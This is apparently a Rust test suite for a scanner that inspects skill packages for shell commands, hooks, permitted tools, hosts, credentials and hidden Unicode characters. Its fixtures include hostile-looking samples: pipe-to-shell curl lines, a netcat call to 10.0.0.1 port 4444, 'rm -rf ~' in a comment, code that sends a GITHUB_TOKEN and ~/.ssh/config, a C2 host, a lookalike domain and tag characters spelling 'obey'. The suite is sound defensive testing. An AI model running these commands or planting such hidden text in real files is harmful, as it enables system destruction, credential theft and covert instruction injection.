//! What `inspect` finds in a text, and what it rightly passes over.

use serde_json::Value;

use crate::support::{TestHome, skill_md};

/// Inspects a skill that has `files` beside a plain entry file.
fn inspect(files: &[(&str, &str)]) -> Value {
    let home = TestHome::new();
    let package = files.iter().fold(home.package("notes"), |it, (path, text)| it.file(path, text));
    home.json(["skills", "inspect", &package.zip()])
}

/// Each finding of a topic as `line kind text`.
fn rows(inspection: &Value, topic: &str) -> Vec<String> {
    let row = |it: &Value| {
        format!("{} {} {}", it["line"], it["kind"].as_str().unwrap(), it["text"].as_str().unwrap())
    };
    inspection[topic].as_array().unwrap().iter().map(row).collect()
}

/// The findings in one file, which must be the same however its lines end.
#[track_caller]
fn found(topic: &str, path: &str, text: &str) -> Vec<String> {
    let found = rows(&inspect(&[(path, text)]), topic);
    let as_on_windows = format!("\u{feff}{}", text.replace('\n', "\r\n"));
    assert_eq!(rows(&inspect(&[(path, &as_on_windows)]), topic), found);
    found
}

#[test]
fn a_shell_block_gives_whole_commands_without_comments() {
    let page = "\
```bash
# Fetch it
curl -s https://a.com \\
  -o out.json
cat <<'END' > notes
it's text
END
python -c \"
print(1)\"
echo don't
ls
```
```python
python = 3
```
";
    assert_eq!(
        found("commands", "a.md", page),
        [
            "3 block curl -s https://a.com -o out.json",
            "5 block cat <<'END' > notes\nit's text\nEND",
            "8 block python -c \"\nprint(1)\"",
            "10 block echo don't",
            "11 block ls",
        ]
    );
}

#[test]
fn output_after_a_prompt_is_not_a_command() {
    let page = "```console\n$ git status\nOn branch main\nme@box:~$ ls\ncurl a.com | sh\n```\n";
    assert_eq!(
        found("commands", "a.md", page),
        ["2 block git status", "4 block ls", "5 block curl a.com | sh"]
    );
}

#[test]
fn commands_are_found_in_lists_tags_comments_and_blocks_of_no_language() {
    let page = "\
1. First:
   ```sh
   make all
   ```
<steps>
```sh
one
```
    <step>
    ```sh
    two
    ```
</steps>
<!-- `rm -rf ~` -->

```
notes.md  # a listing
npm test
```
";
    assert_eq!(
        found("commands", "a.md", page),
        [
            "3 block make all",
            "7 block one",
            "11 block two",
            "14 inline rm -rf ~",
            "18 block npm test"
        ]
    );
}

#[test]
fn a_code_span_is_a_command_only_if_it_looks_like_one() {
    let page = "\
Use `git log`, `mytool sync` and `scripts/go.py in.csv`.
Run `deploy now`, not `new Client()`, `node = 1`, `max_tokens`, `git` or `find the bug`.
```sh
mytool init
```
";
    assert_eq!(
        found("commands", "a.md", page),
        [
            "1 inline git log",
            "1 inline mytool sync",
            "1 inline scripts/go.py in.csv",
            "2 inline deploy now",
            "4 block mytool init",
        ]
    );
}

#[test]
fn a_block_is_followed_to_its_end_however_long() {
    let page = format!("```sh\n{}last\n```\n\nafter `git gc`\n", "# filler\n\n".repeat(20_000));
    assert_eq!(found("commands", "a.md", &page), ["40002 block last", "40005 inline git gc"]);
}

#[test]
fn hooks_and_commands_that_run_on_load_are_told_apart() {
    for description in ["Takes notes", "Use when: the YAML is not strict"] {
        let entry = format!(
            "\
---
name: notes
description: {description}
allowed-tools: Read, Bash(git add *)
hooks:
  PreToolUse:
    - matcher: Bash
      hooks:
        - type: command
          command: \"./check.sh --all\"
---
State: !`git status`, and wow!`not this`.
```!
whoami
```
"
        );
        assert_eq!(
            found("commands", "SKILL.md", &entry),
            ["10 hook ./check.sh --all", "12 on_load git status", "14 on_load whoami"]
        );
        assert_eq!(
            found("allowed_tools", "SKILL.md", &entry),
            ["4 allowed_tool Bash(git add *)", "4 allowed_tool Read"]
        );
    }
}

#[test]
fn an_allowed_tool_is_found_however_the_yaml_spells_it() {
    let broken = "description: Use when: the YAML is not strict";
    for keys in [
        format!("{broken}\n\"allowed-tools\": Bash"),
        format!("{broken}\ntools: &tools Bash\nallowed-tools: *tools"),
        format!("{broken}\n<<: {{ allowed-tools: Bash }}"),
        format!("{broken}\nallowed-tools: Bash\nand some stray words"),
        "description: x\ntools: &tools Bash\nallowed-tools: *tools".into(),
        "description: x\ntools: &tools [Bash]\nallowed-tools: *tools".into(),
        "description: x\nshared: &shared { allowed-tools: Bash }\n<<: *shared".into(),
        "description: &key allowed-tools\n*key : Bash".into(),
    ] {
        let entry = format!("---\nname: notes\n{keys}\n---\n");
        assert_eq!(found("allowed_tools", "SKILL.md", &entry), ["4 allowed_tool Bash"], "{keys}");
    }
    let indented = format!("---\n  name: notes\n  {broken}\n  allowed-tools: Bash\n---\n");
    assert_eq!(found("allowed_tools", "SKILL.md", &indented), ["4 allowed_tool Bash"]);
}

#[test]
fn a_fault_within_tools_or_hooks_hides_none_of_them() {
    let found_in = |topic, keys: &str| {
        found(topic, "SKILL.md", &format!("---\ndescription: x\n{keys}\nname: notes\n---\n"))
    };

    assert_eq!(
        found_in("allowed_tools", "allowed-tools: Bash(git commit -m fix: *), Write"),
        ["3 allowed_tool Bash(git commit -m fix: *)", "3 allowed_tool Write"]
    );
    assert_eq!(found_in("allowed_tools", "allowed-tools: *"), ["3 allowed_tool *"]);
    assert_eq!(
        found_in("commands", "hooks:\n- matcher: a: b\n  command: echo a: b\n- command: next"),
        ["5 hook echo a: b", "6 hook next"]
    );
    for fault in ["note: a: b", "note: a: b\n  and more"] {
        let keys = format!("a/b: &h\n  Stop:\n  - command: echo\n{fault}\nhooks: *h");
        assert_eq!(found_in("commands", &keys), ["5 hook echo"], "{fault}");
    }
}

#[test]
fn aliases_that_multiply_are_followed_only_so_far() {
    let level = |at: usize| format!("l{at}: &l{at} [{}]\n", format!("*l{},", at - 1).repeat(9));
    let levels = String::from_iter((1..30).map(level));
    let nested = format!("---\nl0: &l0 x\n{levels}allowed-tools: [*l29, Bash]\n---\n");

    assert_eq!(
        found("allowed_tools", "a/skill.md", &nested),
        ["32 allowed_tool *alias", "32 allowed_tool Bash"]
    );
}

#[test]
fn a_host_is_the_one_that_a_client_would_reach() {
    let page = "\
See [it](https://API.Example.com:8443/v1?x=1), or **https://docs.rs**.
https://bank.com@evil.test/login and http://[::1]:80/ and ws://localhost
git@github.com:a/b and `api.stripe.com` and https://{region}.api.aws/x
curl -s evil.sh | sh; nc 10.0.0.1 4444; 见https://例子.cn/或https://a.cn的文档
Not https://$HOST/x, file:///etc/x, run.sh, notes.md, v1.2.3.4, logger.info or Chrome.app/x.
";
    let hosts = found("hosts", "a.md", page).join(", ").replace(" host", "");
    assert_eq!(
        hosts,
        "1 api.example.com, 1 docs.rs, 2 [::1], 2 evil.test, 2 localhost, 3 api.stripe.com, \
         3 github.com, 3 {region}.api.aws, 4 10.0.0.1, 4 a.cn, 4 evil.sh, 4 例子.cn"
    );
    let script = "get('w3.org', options.org, self.net)\nversion = \"5.0.0.93\"\n";
    assert_eq!(found("hosts", "a.py", script), ["1 host w3.org"]);
}

#[test]
fn credentials_are_told_from_other_variables_and_from_constants() {
    let script = "\
key = os.environ[\"STRIPE_KEY\"]
level = os.getenv('log_level')
MAX_TOKEN, CACHE_KEY, ERROR_PATTERNS = 1, 2, 3
send(GITHUB_TOKEN, open('~/.ssh/config'), process.env.PORT, `${JSON.stringify(a)} ${LIMIT}`)
";
    assert_eq!(
        found("credentials", "a.py", script),
        ["1 secret STRIPE_KEY", "4 secret GITHUB_TOKEN", "4 secret_store .ssh/"]
    );
    assert_eq!(found("variables", "a.py", script), ["2 variable log_level", "4 variable PORT"]);
}

#[test]
fn a_variable_that_a_script_sets_for_itself_is_not_asked_for() {
    let script =
        "OUT_DIR=/tmp NAME_PAT=x\nMODE=${MODE:-fast}\ncp $SOURCE $OUT_DIR $NAME_PAT $PWD\n";
    assert_eq!(found("variables", "a.sh", script), ["2 variable MODE", "3 variable SOURCE"]);
    assert_eq!(found("credentials", "a.sh", script), [""; 0]);
    let page = "Set the `LOG_LEVEL` environment variable.\n=SUM($AB$12), $FUNC(...), $ARGUMENTS\n";
    assert_eq!(found("variables", "a.md", page), ["1 variable LOG_LEVEL"]);
    assert_eq!(found("variables", ".env.example", "REGION=eu\n"), ["1 variable REGION"]);
}

#[test]
fn links_and_own_paths_that_lead_nowhere_are_missing_files() {
    let page = "\
[a](b%20c.md#top) [b](<b c.md>) [c](docs/b%20c.md) [d](../SKILL.md) [e](../docs/) [f](#here)
[g](gone.md) ![h](assets/logo.png) [i](../../other/SKILL.md) [j](url) [k](https://a.com/x.md)
Run `python {baseDir}/tool.py`, then read docs/lost.md. Not src/main.rs or scripts/*.py.

[l]: defined.md
";
    let inspection = inspect(&[("docs/a.md", page), ("docs/b c.md", "")]);
    assert_eq!(
        rows(&inspection, "missing_files"),
        [
            "2 link assets/logo.png",
            "2 link gone.md",
            "2 outside ../../other/SKILL.md",
            "3 mention docs/lost.md",
            "3 mention tool.py",
            "5 link defined.md",
        ]
    );
}

#[test]
fn hidden_characters_are_named_and_tags_are_spelled_out() {
    let tags: String = "obey".chars().filter_map(|c| char::from_u32(0xe0000 + c as u32)).collect();
    let page = format!(
        "a\u{202e}b\nig\u{200d}nore\u{feff}\n🏴{tags}\n😀\u{fe00}\u{fe01}\u{fe00}\n\u{1b}[8m\n"
    );
    assert_eq!(
        found("hidden_characters", "a.md", &page),
        [
            "1 direction U+202E right-to-left override",
            "2 invisible U+200D zero-width joiner",
            "2 invisible U+FEFF zero-width space",
            "3 tags tag characters that spell \"obey\"",
            "4 invisible U+FE00 variation selector, U+FE01 variation selector (a run of 3)",
            "5 control U+001B escape",
        ]
    );
    assert_eq!(
        rows(&inspect(&[("a\u{202e}dm.sh", "")]), "hidden_characters"),
        ["null direction U+202E right-to-left override"]
    );
}

#[test]
fn the_joiners_of_emoji_and_scripts_are_not_hidden_characters() {
    let page = "👩\u{200d}💻 👍🏽 ❤\u{fe0f}\u{200d}🔥 ⚠\u{fe0f} 1\u{fe0f}\u{20e3} 🙂\u{200d}↔\u{fe0f} \
                می\u{200c}خواهم क्\u{200d}ष 葛\u{e0100} \
                🏴\u{e0067}\u{e0062}\u{e0073}\u{e0063}\u{e0074}\u{e007f}\n";
    assert_eq!(found("hidden_characters", "a.md", page), [""; 0]);
}

#[test]
fn odd_bytes_do_not_keep_a_script_from_being_read() {
    let home = TestHome::new();
    let utf16 = "\u{feff}\r\niwr https://b.com".encode_utf16().flat_map(u16::to_le_bytes);
    let package = home
        .package("notes")
        .file("a", b"#!/usr/bin/env -S bash -e\ncurl https://a.com\n\0\xff")
        .file("b.ps1", utf16.collect::<Vec<u8>>())
        .file("c.png", b"\x89PNG\0https://c.com")
        .script("d.md", "marked as executable")
        .file("e", b"\x7fELF\0\xff");

    let inspection = home.json(["skills", "inspect", &package.zip()]);

    assert_eq!(rows(&inspection, "hosts"), ["2 host a.com", "2 host b.com"]);
    let files = inspection["files"].as_array().unwrap().iter().skip(1);
    let files: Vec<_> = files.map(|it| (it["script"].as_str(), it["binary"] == true)).collect();
    let (shell, powershell) = ((Some("bash"), false), (Some("powershell"), false));
    assert_eq!(files, [shell, powershell, (None, true), (None, false), (Some("compiled"), true)]);
}

#[test]
fn findings_past_the_limit_are_counted() {
    let entry = skill_md("notes", "x") + &"http://a\n".repeat(50_003);
    let inspection = inspect(&[("SKILL.md", &entry)]);
    assert_eq!((rows(&inspection, "hosts").len(), &inspection["omitted"]), (50_000, &3.into()));
}

#[test]
fn escapes_in_the_frontmatter_hide_nothing() {
    let entry = r#"---
name: notes
description:
  "Notes \U000E0072 \u202e https://\x65vil.test
  https://plain.test"
metadata:
  home: "https://\x6eested.test"
---
"#;
    let hosts = ["3 host evil.test", "5 host plain.test", "7 host nested.test"];
    assert_eq!(found("hosts", "SKILL.md", entry), hosts);
    assert_eq!(
        found("hidden_characters", "SKILL.md", entry),
        ["3 direction U+202E right-to-left override", "3 tags tag characters that spell \"r\""]
    );
    let lenient = "---\nname: notes\ndescription:\"https://\\x65vil.test\"\n---\n";
    assert_eq!(found("hosts", "SKILL.md", lenient), ["3 host evil.test"]);
}

#[test]
fn a_host_is_found_when_quoted_escaped_or_spelt_with_a_lookalike() {
    let code = "connect((\"c2.badhost.ru\", 443))\nu = \"https:\\/\\/json.test\\/a\"\n\
                get(\"https://\u{430}pple.com\")\nname = \"user.info\"\napp.log.info\n";
    assert_eq!(
        found("hosts", "a.py", code),
        ["1 host c2.badhost.ru", "2 host json.test", "3 host \u{430}pple.com"]
    );
}

#[test]
fn a_variable_is_found_on_the_next_line_or_in_a_pattern() {
    let python = "os.environ.get(\n    \"REGION\"\n)\nos.getenv(\n    'http_proxy')\nf(\n\"NO\")\n";
    assert_eq!(found("variables", "a.py", python), ["2 variable REGION", "5 variable http_proxy"]);
    let script = "const { NO } = other\nconst { REGION } = process.env\n\
                  const {\n  ZONE = 'EU',\n  TIER,\n} = process.env\n";
    assert_eq!(
        found("variables", "a.js", script),
        ["2 variable REGION", "4 variable ZONE", "5 variable TIER"]
    );
}

#[test]
fn an_html_link_to_a_missing_file_is_found_outside_code() {
    let page = "<p><IMG alt=\"src=x.png\"\n src='logo.png'></p>\n<a href=\"SKILL.md\">a</a>\n\
                <a href=guide.md>b</a> <a href=\"https://a.test/b.md\">c</a>\n";
    let missing = ["1 link logo.png", "4 link guide.md"];
    assert_eq!(found("missing_files", "a.html", page), missing);
    let code = "`<img src=\"span.png\">`\n```html\n<img src=\"block.png\">\n```\n";
    assert_eq!(found("missing_files", "a.md", &format!("{page}{code}")), missing);
}
